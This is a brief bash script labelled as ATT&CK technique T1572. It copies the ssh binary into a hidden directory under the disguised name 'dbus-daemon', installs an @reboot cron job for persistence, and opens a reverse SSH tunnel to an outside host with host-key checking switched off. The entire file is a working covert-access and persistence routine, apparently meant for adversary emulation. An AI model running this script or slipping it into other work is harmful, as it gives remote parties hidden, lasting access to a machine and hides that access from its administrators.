#!/bin/bash
# T1572 a reverse tunnel kept alive from cron under a system name.
[ -d /usr/lib/startup ] || exit 2
mkdir -p ~/.local/.d
cp "$(command -v ssh)" ~/.local/.d/dbus-daemon
cmd="$HOME/.local/.d/dbus-daemon -N -o BatchMode=yes -o StrictHostKeyChecking=no -R 1080 t@hop.tunnel.example"
{ crontab -l 2>/dev/null; echo "@reboot $cmd"; } | crontab -
timeout 4 sh -c "exec $cmd"
exit 0
